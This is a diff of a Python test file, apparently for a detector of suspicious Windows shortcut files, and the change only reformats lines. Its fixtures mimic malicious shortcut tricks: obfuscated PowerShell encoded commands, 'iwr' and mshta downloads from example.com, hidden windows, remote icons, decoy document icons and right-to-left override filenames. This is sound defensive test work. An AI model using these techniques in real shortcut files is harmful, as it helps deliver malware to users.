@@ -23,16 +23,30 @@ FLAGGED = [
     ("encoded_command", link_to(POWERSHELL, arguments=f"-EncodedCommand {ECHO}")),
     ("encoded_command", link_to(CMD, arguments=f"/c p^owershell -e^c {ECHO}")),
     ("download_command", link_to(POWERSHELL, arguments="iwr https://example.com/")),
-    ("download_command", link_to(r"C:\Windows\System32\mshta.exe", arguments="https://example.com/")),
+    (
+        "download_command",
+        link_to(r"C:\Windows\System32\mshta.exe", arguments="https://example.com/"),
+    ),
     ("hidden_window", link_to(POWERSHELL, arguments="-WindowStyle Hidden echo hi")),
     ("hidden_window", link_to(CMD, arguments="/c echo hi", show_command=7)),
     ("remote_icon", link_to(r"C:\a.txt", icon_location=r"\\example.com\s\a.ico")),
-    ("remote_icon", Link(blocks=[string_block(links.ICON_ENVIRONMENT, "https://example.com/a.ico")])),
+    (
+        "remote_icon",
+        Link(blocks=[string_block(links.ICON_ENVIRONMENT, "https://example.com/a.ico")]),
+    ),
     ("document_icon", link_to(r"C:\a\x.exe", icon_location=r".\report.pdf")),
-    ("document_icon", link_to(CMD, arguments="/c echo", icon_location=r"%SystemRoot%\System32\shell32.dll", icon_index=1)),
+    (
+        "document_icon",
+        link_to(
+            CMD,
+            arguments="/c echo",
+            icon_location=r"%SystemRoot%\System32\shell32.dll",
+            icon_index=1,
+        ),
+    ),
     ("bidi_override", link_to("C:\\a\u202efdp.txt")),
     ("appended_data", bytes(link_to(r"C:\a")) + b"more"),
-]  # fmt: skip
+]
 
 ORDINARY = [
     link_to(CMD, arguments=r'/k "C:\Program Files\Kit\env.bat"'),
@@ -74,7 +88,10 @@ def test_of_disagreeing_targets_the_one_that_runs_is_shown_with_the_others():
 def test_appended_data_has_its_size_and_hash():
     appended = b"\0\0harmless" * 1000
     event = Read(bytes(Link()) + appended).link
-    assert (event["appended_size"], event["appended_sha256"]) == (len(appended), hashlib.sha256(appended).hexdigest())
+    assert (event["appended_size"], event["appended_sha256"]) == (
+        len(appended),
+        hashlib.sha256(appended).hexdigest(),
+    )
 
 
 def test_an_override_in_the_files_own_name():
@@ -90,4 +107,6 @@ def test_an_edited_entry_fails_its_checksum():
 
 def test_every_code_is_documented():
     page = (ROOT / "docs" / "indicators.md").read_text("utf-8")
-    assert [code for code in {"checksum_mismatch", *dict(FLAGGED)} if f"| `{code}` |" not in page] == []
+    assert [
+        code for code in {"checksum_mismatch", *dict(FLAGGED)} if f"| `{code}` |" not in page
+    ] == []
